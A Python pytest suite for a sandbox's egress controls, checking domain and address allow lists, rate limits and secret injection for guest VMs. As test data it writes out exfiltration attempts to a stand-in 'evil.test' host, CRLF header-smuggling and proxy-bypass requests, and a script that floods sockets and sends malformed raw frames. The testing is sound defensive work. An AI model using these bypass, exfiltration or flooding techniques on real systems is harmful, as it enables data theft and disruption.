"""Guests' connections, their policy and their secrets, against real servers with no way out."""

import base64
import hashlib
import json
import shutil
import socket
from concurrent.futures import ThreadPoolExecutor
from pathlib import Path

import pytest
from sandkiln import Sandbox

from harness.host import IN_LAB, SLOW, eventually, needs_root, peak_memory
from harness.world import (
    HOST,
    LAN,
    LINK_LOCAL,
    OTHER,
    PROXY,
    RESOLVER,
    SHARED,
    World,
    echo,
    publish,
)

pytestmark = needs_root

PROBE = (Path(__file__).parent / "guest/probe.py").read_text()
GATEWAY = "192.0.0.1"
REFUSED, RESET, UNKNOWN = "ConnectionRefusedError", "ConnectionResetError", "gaierror"
ONLY_GOOD = {"mode": "deny_all", "allow_domains": ["good.test", "*.cdn.test", "rebound.test"]}
VALUE = "sk-real-0123456789abcdefghij"
SECRETS = [{"env": "KEY", "value": VALUE, "domains": ["good.test"]}]


@pytest.fixture(scope="module")
def whole_world(tmp_path_factory):
    with World(tmp_path_factory.mktemp("world")) as world:
        publish(world)
        yield world


@pytest.fixture(scope="module")
def connected_daemon(whole_world):
    with whole_world.daemon() as daemon:
        daemon.start(warm=1)
        yield daemon


@pytest.fixture
def world(whole_world):
    whole_world.forget()
    yield whole_world
    whole_world.release.set()


@pytest.fixture
def api(connected_daemon, world):
    yield connected_daemon.api
    for key in connected_daemon.api.sandboxes():
        print(*verdicts(connected_daemon.api.box(key))[-20:], sep="\n")
    connected_daemon.api.delete_everything()


def probe(box, *expressions):
    result = box.call("exec", command="python3", args=["-c", PROBE, *expressions], timeout_secs=90 * SLOW)
    assert result["exit_code"] == 0, result
    return json.loads(result["stdout"])


def expect(box, outcomes):
    assert dict(zip(outcomes, probe(box, *outcomes), strict=True)) == outcomes


def verdicts(box, verdict=None):
    entries = box.api.call("GET", f"{box.route}/egress/log")["verdicts"]
    return [entry for entry in entries if verdict in (None, entry["verdict"])]


def hold_open(box, name, host, first="first"):
    """Copies /run/NAME.in to a server, its reply to NAME.out, and a failure to NAME.end."""
    script = f"""exec 3<>/dev/tcp/{host}/7; mkfifo /run/{name}.in; : >/run/{name}.out
        cat <>/run/{name}.in >&3 2>/dev/null &
        (cat <&3 >/run/{name}.out 2>/run/{name}.why || mv /run/{name}.why /run/{name}.end) >/dev/null &"""
    assert box.call("exec", command="bash", args=["-ec", script])["exit_code"] == 0
    assert_alive(box, name, first)


def assert_alive(box, name, word):
    box.sh(f"echo {word} >/run/{name}.in")
    eventually(lambda: word.encode() in box.read(f"/run/{name}.out"))


def assert_reset(box, name):
    eventually(lambda: box.exists(f"/run/{name}.end"))
    assert b"reset" in box.read(f"/run/{name}.end")


def test_tcp_udp_and_dns_work(api, world):
    box = api.create()
    expect(
        box,
        {
            "resolve('good.test')": [SHARED],
            "resolve('ALIAS.test')": [SHARED],
            "resolve('absent.test')": UNKNOWN,
            f"'some text' in udp('{GATEWAY}', 53, question('good.test', 16))": True,
            "'some text' in ask_over_tcp('good.test', 16)": True,
            "echo('good.test')": "pingbye",
            "echo('good.test', 22)": "hello\npingbye",
            "dial('good.test', 22).recv(9).decode()": "hello\n",
            "http('good.test', 'good.test', 'evil.test')": [200, 200],
            "echo('good.test', 9)": REFUSED,
            "udp('good.test', 7)": "ping",
            "len(udp('good.test', 7, bytes(20000)))": 20000,
            "udp('good.test', 9)": REFUSED,
            "echo('2001:db8::1')": "OSError",
        },
    )
    digest = hashlib.md5((world.files / "noise").read_bytes()).hexdigest()
    assert box.sh("curl -fsS http://good.test/noise | tee /tmp/noise | md5sum").startswith(digest)
    script = "exec 3<>/dev/tcp/good.test/7; cat /tmp/noise >&3 & head -c 24M <&3 | md5sum"
    assert box.call("exec", command="bash", args=["-c", script])["stdout"].startswith(digest)
    assert box.sh("curl -fsS https://good.test/ok") == "ok"
    [failed] = [entry for entry in verdicts(box, "failed") if entry["protocol"] == "tcp"]
    assert (failed["address"], failed["domain"]) == (f"{SHARED}:9", "good.test")
    assert "refused" in failed["reason"]


def test_by_default_only_public_addresses_are_reachable(api, world):
    port = world.serve(0, echo)
    private = {"lan": (LAN, 7), "link": (LINK_LOCAL, 7), "own": (HOST, port), "loopback": (GATEWAY, port)}
    attempts = [f"echo{target}" for target in private.values()] + ["echo('rebound.test')"]
    for egress in (None, {"mode": "allow_all", "allow_cidrs": ["0.0.0.0/0", "203.0.113.0/24", "10.0.0.0/7"]}):
        box = api.create(egress=egress)
        assert probe(box, *attempts, f"udp('{LAN}', 53)") == [REFUSED] * 6
        assert world.connections == []
        assert all("not public" in entry["reason"] for entry in verdicts(box, "denied"))

    named = ["10.9.0.0/24", f"{LINK_LOCAL}/32", f"{HOST}/32", "127.0.0.1/32"]
    box = api.create(egress={"mode": "deny_all", "allow_cidrs": named})
    assert probe(box, *attempts[:4], f"echo('host.sandfork.internal', {port})") == ["pingbye"] * 5
    assert probe(box, f"echo('{GATEWAY}', {api.port})", f"echo('{SHARED}')") == [REFUSED] * 2


def test_sandkilns_ranges_keep_their_precedence_through_every_kind_of_start(api, world):
    eventually(lambda: api.call("GET", "/status")["counts"]["pool_warm_ready"])
    ranges = {"egress_allow_cidrs": [f"{SHARED}/32", f"{OTHER}/32"], "egress_deny_cidrs": ["203.0.113.16/28"]}
    sandbox = Sandbox.create(base_url=api.url, egress_mode="deny_all", **ranges)

    def check(box):
        expect(
            box, {f"echo('{SHARED}')": "pingbye", f"echo('{OTHER}')": REFUSED, f"echo('{PROXY}')": REFUSED}
        )
        return box

    box = check(api.box(sandbox.id))
    check(box.fork()[0])
    box.call("suspend")
    snapshot = check(box).snapshot()
    check(api.resume(snapshot))
    check(api.restore(snapshot))
    assert {address for address, _ in world.connections} == {SHARED}


def test_an_allow_list_of_domains_cannot_be_got_round(api, world):
    box = api.create(egress=ONLY_GOOD)
    works = {
        # An address that was never looked up here, as in a fork.
        f"https('{SHARED}', 'good.test')": [200],
        "https('files.cdn.test', 'files.cdn.test')": [200],
        "http('good.test', 'good.test', 'Files.CDN.test:80')": [200, 200],
        "echo('good.test')": "pingbye",
        "udp('good.test', 7)": "ping",
    }
    expect(box, works)
    world.forget()
    expect(
        box,
        {
            "resolve('stolen-data.evil.test')": UNKNOWN,
            "resolve('cdn.test')": UNKNOWN,
            "ask_over_tcp('stolen-text.test', 16)[5]": "\x83",
            f"udp('{RESOLVER}', 53, question('stolen-direct.test', 1))": REFUSED,
            f"echo('{RESOLVER}', 53)": REFUSED,
            f"https('{OTHER}', 'good.test')": REFUSED,
            f"http('{OTHER}', 'good.test')": REFUSED,
            "echo('rebound.test')": REFUSED,
            "https('good.test', 'evil.test')": RESET,
            "https('good.test', None, 'evil.test')": RESET,
            "http('good.test', 'evil.test')": [403],
            "http('good.test', 'good.test\\r\\nHost: evil.test')": [403],
            "statuses(talk(dial('good.test', 80), request('good.test', path='http://evil.test/')))": [403],
            "statuses(talk(dial('good.test', 80), '\\r\\n', request('evil.test')))": [403],
            "statuses(talk(dial('good.test', 80), 'PRI * HTTP/2.0\\r\\n\\r\\n'))": [400],
            "talk(dial('good.test', 80), 'no request\\n')": RESET,
            "udp('good.test', 443)": REFUSED,
            "statuses(talk(dial('good.test', 7), request('evil.test', path=' /')))": [400],
        },
    )
    assert (world.requests, world.greetings, world.datagrams) == ([], [], [])
    assert {address for address, _ in world.connections} == {SHARED}
    assert "good.test" in world.lookups()
    assert "stolen" not in world.lookups()
    assert probe(box, "http('good.test', 'good.test', 'evil.test')") == [[200, 403]]
    assert [request["Host"] for request in world.requests] == ["good.test"]
    denied = {(entry["protocol"], entry["domain"]) for entry in verdicts(box, "denied")}
    assert denied >= {("dns", "stolen-data.evil.test"), ("tcp", "evil.test"), ("tcp", "rebound.test")}


def test_a_denied_domain_is_not_reached_by_its_address_or_another_name(api, world):
    box = api.create(egress={"mode": "allow_all", "deny_domains": ["other.test"]})
    expect(
        box,
        {
            "resolve('other.test')": UNKNOWN,
            f"https('{OTHER}', 'good.test', 'other.test')": REFUSED,
            f"https('{SHARED}', 'other.test')": RESET,
            f"http('{SHARED}', 'other.test')": [403],
            f"echo('{SHARED}')": "pingbye",
        },
    )
    api.call("PUT", f"{box.route}/egress", {"mode": "allow_all", "deny_domains": ["*.cdn.test"]})
    expect(box, {f"echo('{SHARED}')": REFUSED, "https('good.test', 'files.cdn.test')": RESET})
    policy = {"mode": "deny_all", "allow_cidrs": ["203.0.113.0/24"], "deny_domains": ["other.test"]}
    api.call("PUT", f"{box.route}/egress", policy)
    expect(box, {f"echo('{SHARED}')": "pingbye", f"echo('{OTHER}')": REFUSED})
    assert (world.requests, world.greetings) == ([], [])


def test_a_new_policy_cuts_only_what_it_forbids_and_is_kept(api, connected_daemon):
    box = api.create()
    hold_open(box, "kept", "good.test")
    hold_open(box, "cut", "other.test")
    hold_open(box, "unread", "good.test", first="GET / HTTP/1.1")
    cli = connected_daemon.cli
    cli("egress", "set", box.id, "--deny-all", "--allow", "good.test,10.1.2.3")
    assert_reset(box, "cut")
    assert_reset(box, "unread")
    assert_alive(box, "kept", "still")
    assert "cut by a new policy" in cli("egress", "log", box.id)
    policy = json.loads(cli("egress", "show", api.resume(box.snapshot()).id))
    assert (policy["allow_domains"], policy["allow_cidrs"]) == (["good.test"], ["10.1.2.3/32"])


def test_connections_outlive_a_checkpoint_and_are_reset_after_any_start(api, connected_daemon):
    box = api.create(egress={"mode": "deny_all", "allow_domains": ["*.cdn.test"]})
    hold_open(box, "one", "files.cdn.test")
    [child] = box.fork()
    assert_reset(child, "one")
    assert_alive(box, "one", "parent")
    hold_open(child, "two", SHARED)
    child.call("suspend")
    assert_reset(child, "two")

    connected_daemon.kill()
    connected_daemon.start(warm=1)
    assert_reset(box, "one")
    expect(box, {"echo('files.cdn.test')": "pingbye", f"echo('{OTHER}')": REFUSED})


def test_a_rate_limit_holds_for_network_and_disk_in_a_fork_too(api):
    rate = 1_000_000
    [child] = api.create(rate_limit={"bandwidth_bytes_per_sec": rate}).fork()
    assert child.describe()["rate_limit"] == {"bandwidth_bytes_per_sec": rate, "ops_per_sec": None}
    # Small programs, since reading them from the image counts too.
    download = f"exec 3<>/dev/tcp/{SHARED}/80; printf 'GET /noise HTTP/1.0\\r\\n\\r\\n' >&3; cat <&3"
    for source in (download, "dd if=/dev/vda iflag=direct bs=64k"):
        result = child.call("exec", command="bash", args=["-c", f"{source} | head -c {3 * rate} | wc -c"])
        # A bucket holds one second's worth, and the other two cannot come sooner.
        assert (int(result["stdout"]), result["duration_ms"] >= 1800) == (3 * rate, True)


def test_pip_and_git_work_in_many_forks_at_once(api):
    # Under emulation, reading every authority takes seconds.
    ours = "/usr/local/share/ca-certificates/sandfork.crt"
    env = {"GIT_SSL_CAINFO": ours, "GIT_SSL_CAPATH": "/mnt", "PIP_CERT": ours}
    # The lab runs every guest on one emulated processor.
    box, count = api.create(egress=ONLY_GOOD, env=env), 2 if IN_LAB else 16
    # Imported once before the fork, since that is most of the work under emulation.
    program = """import os, pip._internal.commands.install, pip._internal.cli.main as pip
if os.fork() == 0:
    open("/run/go").read()
    code = pip.main("install -q -i http://good.test/simple --trusted-host good.test tiny".split())
    open("/run/done", "w").write(str(code))"""
    box.sh("mkfifo /run/go /run/done")
    assert box.call("exec", command="python3", args=["-c", program])["exit_code"] == 0
    script = """echo >/run/go; cat /run/done; git clone -q https://files.cdn.test/repo.git
        cat repo/README /usr/local/lib/python3*/dist-packages/tiny.py"""
    with ThreadPoolExecutor(count) as pool:
        results = list(pool.map(lambda child: child.sh(script, timeout_secs=350 * SLOW), box.fork(count)))
    assert results == ["0cloned\nanswer = 42"] * count


FLOOD = """import os, random, resource, socket, sys
held = []
try:
    while len(held) < 5000:
        held.append(socket.socket())
        held[-1].connect((sys.argv[1], 9000))
except ConnectionRefusedError:
    print(len(held) - 1)
raw = socket.socket(socket.AF_PACKET, socket.SOCK_RAW)
raw.bind(("eth0", 0))
random.seed(1)
start = bytes.fromhex("060000000001 060000000002 0800 4500 0040 0000 0000 40")
for _ in range(3000):
    frame = bytearray(start + bytes([random.choice([1, 6, 17]), 0, 0, 192, 0, 0, 2, 203, 0, 113, 20]))
    frame += random.randbytes(44)
    frame[random.randrange(12, 30)] = random.randrange(256)
    raw.send(frame[: random.randrange(14, 160)])
if os.fork() == 0:
    open("/run/go").read()
"""


def test_a_flood_stops_at_its_cap_and_spares_a_neighbour(api, world, connected_daemon):
    box, neighbour = api.create(), api.create()
    with world.on_the_internet():
        # Its kernel completes the connections, and nothing needs to accept them.
        sink = world.enter_context(socket.create_server((OTHER, 9000), backlog=4096))
    box.sh("mkfifo /run/go")
    result = box.call("exec", command="python3", args=["-uc", FLOOD, OTHER], timeout_secs=200 * SLOW)
    assert (result["stdout"], result["stderr"]) == ("4096\n", "")
    assert "4096 connections" in verdicts(box, "denied")[-1]["reason"]
    assert len(verdicts(box)) <= 1000
    assert peak_memory(connected_daemon.process.pid) < 400 << 20
    assert probe(neighbour, "echo('good.test')") == ["pingbye"]
    sink.close()
    eventually(lambda: probe(box, "echo('good.test')") == ["pingbye"])


def test_a_secret_reaches_its_domain_and_nothing_else(api, world, connected_daemon):
    box = api.create(secrets=SECRETS)
    placeholder = box.sh("echo $KEY")
    fetch = 'curl -isS -H "X-Key: a $KEY b" '

    reply = box.sh(fetch + "https://good.test/echo")
    assert world.requests[-1]["X-Key"] == f"a {VALUE} b"
    assert reply.count(f"a {'*' * len(VALUE)} b") == 2
    program = """import os, urllib.request as r
r.urlopen(r.Request("https://good.test/echo", headers={"X-Key": os.environ["KEY"]}))"""
    box.call("exec", command="python3", args=["-c", program])
    assert world.requests[-1]["X-Key"] == VALUE
    box.sh("git clone -q https://user:$KEY@good.test/private/repo.git")
    basic = base64.b64encode(f"user:{VALUE}".encode()).decode()
    assert world.requests[-1]["Authorization"] == f"Basic {basic}"
    assert basic not in box.sh("curl -sS -u user:$KEY https://good.test/echo")

    world.forget()
    for elsewhere in ("https://evil.test/echo", "http://good.test/echo"):
        assert placeholder in box.sh(fetch + elsewhere)
    assert " 403 " in box.sh(fetch + "-H 'Host: evil.test' https://good.test/echo")
    assert box.run(fetch + "--insecure https://good.test:8443/echo")["exit_code"] != 0
    assert "cannot verify the server" in verdicts(box, "failed")[-1]["reason"]
    assert [request["X-Key"] for request in world.requests] == [f"a {placeholder} b"] * 2

    [child] = box.fork()
    child.sh(fetch + "https://good.test/echo")
    assert world.requests[-1]["X-Key"] == f"a {VALUE} b"
    replies = [box.describe(), api.sandboxes(), verdicts(box)]
    archive = api.export(box.snapshot())
    assert placeholder.encode() in archive
    assert VALUE.encode() not in archive
    assert VALUE not in json.dumps([*replies, api.snapshots(), api.history()]) + connected_daemon.log()
    files = [path for path in (connected_daemon.data_dir / "state").iterdir() if path.is_file()]
    assert {path.stat().st_mode & 0o777 for path in files if VALUE.encode() in path.read_bytes()} == {0o600}


def test_a_reply_streams_through_the_interception(api, world):
    box = api.create(secrets=SECRETS)
    box.sh(': >/run/events; curl -sSN -H "X-Key: $KEY" https://good.test/events >/run/events 2>&1 &')
    eventually(lambda: box.read("/run/events") == b"first..")
    world.release.set()
    eventually(lambda: box.read("/run/events") == b"first..second\n\n")


@pytest.mark.skipif(not shutil.which("node"), reason="Node.js is not installed")
@pytest.mark.skipif(IN_LAB, reason="Node.js is too slow in the lab, and does not depend on the engine")
def test_node_trusts_the_interception(api, world):
    box = api.create(secrets=SECRETS)
    box.install_node()
    box.sh("""node -e 'fetch("https://good.test/echo", {headers: {"X-Key": process.env.KEY}})'""")
    assert world.requests[-1]["X-Key"] == VALUE


def test_an_operator_can_open_a_range_and_name_a_proxy(world):
    with world.daemon() as daemon:
        api = daemon.start("--open-cidr", "10.9.0.0/24", SANDFORK_UPSTREAM_PROXY=world.start_proxy())
        domains = ["good.test", "hidden.test", "rebound.test"]
        box = api.create(egress={"mode": "deny_all", "allow_domains": domains})
        assert (
            box.sh("curl -fsS https://hidden.test/ok http://hidden.test/ok https://good.test/ok") == "ok" * 3
        )
        assert len(world.requests) == 3
        assert HOST not in {request["from"] for request in world.requests}
        outcomes = {"echo('rebound.test')": "pingbye", "http('hidden.test', 'evil.test')": [403]}
        expect(box, outcomes | {"echo('good.test')": REFUSED, f"echo('{LINK_LOCAL}')": REFUSED})
        assert "proxy answered 403" in verdicts(box, "failed")[-1]["reason"]


def test_run_takes_rules_and_secrets(world):
    with world.daemon() as daemon:
        daemon.host_cli.env["KEY"] = VALUE
        script = 'curl -sS -H "X-Key: $KEY" https://good.test/ok https://evil.test/ok; true'
        flags = ["--deny-all", "--allow", "good.test", "--secret", "KEY@good.test"]
        assert daemon.host_cli("run", *flags, "--", "sh", "-c", script) == "ok"
        assert [request["X-Key"] for request in world.requests] == [VALUE]


@pytest.mark.parametrize(
    ("settings", "quoted"),
    [
        ({"egress": {}}, "mode"),
        ({"egress": {"mode": "deny_all", "allow_domain": []}}, "allow_domain"),
        ({"egress": {"mode": "deny_all", "allow_cidrs": ["10.0.0.1"]}}, '"10.0.0.1"'),
        ({"egress": {"mode": "allow_all", "deny_cidrs": ["::/0"]}}, '"::/0"'),
        ({"egress": {"mode": "deny_all", "allow_domains": ["https://a.test"]}}, '"https://a.test"'),
        ({"rate_limit": {}}, "rate_limit"),
        ({"rate_limit": {"ops_per_sec": 0}}, "ops_per_sec"),
        ({"secrets": [SECRETS[0] | {"domains": []}]}, "domain"),
        ({"secrets": [SECRETS[0] | {"value": VALUE + "\n"}]}, "line break"),
        ({"secrets": SECRETS * 2}, '"KEY"'),
        ({"secrets": VALUE}, "secrets"),
    ],
)
def test_a_bad_setting_is_named(api, settings, quoted):
    reply = api.request("POST", "/sandboxes", settings)
    reply.refused(400, "invalid_request", quoted)
    assert VALUE not in reply.json["error"]
    assert api.sandboxes() == {}
